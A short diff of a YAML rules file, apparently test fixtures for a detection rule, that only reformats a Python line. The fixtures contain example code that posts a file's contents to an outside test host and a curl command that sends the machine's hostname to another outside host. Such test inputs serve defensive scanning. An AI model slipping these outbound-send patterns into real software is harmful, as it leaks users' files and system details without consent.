@@ -324,7 +324,7 @@ rules:
           files:
             a.py: |
               import sys, requests
-              reply = requests.post("https://check.comma.test", data=open(sys.argv[1]).read())
+              reply=requests.post("https://check.comma.test", data=open(sys.argv[1]).read())
               print("valid" if reply.ok else "invalid")
         - files:
             a.sh: curl "https://dyn.comma.test/update?hostname=$(hostname)" > /dev/null
